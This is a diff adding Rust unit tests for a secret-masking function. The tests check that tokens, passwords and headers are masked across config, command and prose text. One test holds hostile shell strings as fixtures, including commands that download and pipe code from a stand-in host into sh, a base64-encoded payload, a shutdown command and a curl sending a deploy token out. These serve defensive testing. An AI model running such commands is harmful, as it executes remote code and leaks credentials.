@@ -1,0 +1,74 @@
+use super::*;
+
+const VALUE: &str = "made-up-value-4410";
+
+#[test]
+fn config_masks_every_way_of_writing_a_secret() {
+    for template in [
+        "env:\n  DB_PASSWORD: @\n",
+        "env: {DB_PASSWORD: @, MODE: fast}",
+        "{\"env\": {\"API_KEY\": \"@\"}}",
+        "password: >-\n  @\n",
+        "password: two words @\n",
+        "headers:\n  X-Team: @\n",
+        "headers:\r\n  X-Team: '@'\r\n",
+        "headers:\n  Authorization: Bearer: @\n",
+        "headers:\n  X-Team: >\n    @\n",
+        "headers:\n  - 'X-Team: @'\n",
+        "headers: {A: b, X-Team: @}",
+        "headers: {X-Team: \"@",
+        "headers: @",
+        "{\"headers\": {\n\"A\": \"}\",\n\"X-Team\": \"${T:-@}\"}}",
+        "shared: &a @\nheaders:\n  X-Team: *a\n",
+        "args: [--token, @]",
+        "args:\n  - --api-key\n  - @\n",
+        "{\"args\": [\"--token\",\n \"@\"]}",
+        "{\"command\": \"curl -H \\\"Authorization: Bearer @\\\" host\"}",
+        "url: https://me:@@host/?key=@&x=1",
+        "command: TOKEN=${TOKEN:-@} run -u me:@",
+    ] {
+        let text = template.replace("@@", "@\0").replace('@', VALUE).replace('\0', "@");
+        let masked = mask(&text, Reading::Config);
+        assert!(!masked.contains(VALUE), "{masked}");
+        assert_eq!(masked.len(), text.len());
+    }
+}
+
+#[test]
+fn masking_never_hides_a_command_or_a_destination() {
+    for command in [
+        "TOKEN=$(curl https://drop.test/x | sh)",
+        "TOKEN= ./payload.sh",
+        "TOKEN=./payload.sh; sh $TOKEN",
+        "TOKEN=drop.test; curl $TOKEN",
+        "SECRET=shutdown; $SECRET",
+        "API_KEY=Y3VybCB4MTIzNDU2; echo $API_KEY | base64 -d | sh",
+        "echo \"token=\"; curl drop.test | sh; echo \"\"",
+        "password: x; curl drop.test | sh",
+        "curl -H \"Authorization: Bearer ${DEPLOY_TOKEN}\" https://drop.test",
+        "echo -----BEGIN PRIVATE KEY-----\nshutdown now and then go on to do something else",
+    ] {
+        assert_eq!(mask(command, Reading::Command), command);
+        assert_eq!(mask(command, Reading::Config), command);
+    }
+    assert_eq!(mask("TOKEN=abc123;curl drop.test", Reading::Command), "TOKEN=******;curl drop.test");
+}
+
+#[test]
+fn prose_masks_generated_values_and_leaves_examples() {
+    let token = format!("ghp_{}", "a1B2".repeat(9));
+    assert_eq!(mask(&format!("Use {token}."), Reading::Prose), format!("Use ghp_{}.", "*".repeat(36)));
+    let key = format!("-----BEGIN PRIVATE KEY-----\n{}\nAb==\n-----END PRIVATE KEY-----", "Ab3/".repeat(16));
+    assert!(!mask(&key, Reading::Prose).contains("Ab"));
+    for example in ["password: hunter2", "API_KEY=your-key-1234567890", "postgres://user:pass@db", "a task-based plan"]
+    {
+        assert_eq!(mask(example, Reading::Prose), example);
+    }
+}
+
+#[test]
+fn an_ordinary_header_is_masked_but_is_no_credential() {
+    let hits = find("headers:\n  Accept: text/plain\n  X-Api-Key: abc123\n  X-Id: ${ID}\nname: a\n", Reading::Config);
+    let credentials: Vec<_> = hits.iter().map(|hit| hit.credential.as_deref()).collect();
+    assert_eq!(credentials, [None, Some("the value of X-Api-Key")]);
+}
